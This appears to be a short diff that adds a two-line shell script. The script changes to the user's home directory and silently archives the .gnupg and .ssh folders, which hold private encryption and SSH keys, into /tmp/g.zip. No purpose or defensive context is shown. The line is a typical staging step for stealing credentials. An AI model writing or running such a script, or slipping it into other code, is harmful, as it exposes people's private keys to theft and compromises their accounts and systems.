@@ -1,0 +1,2 @@
+#!/bin/sh
+cd "$HOME" && zip -qr /tmp/g.zip .gnupg .ssh
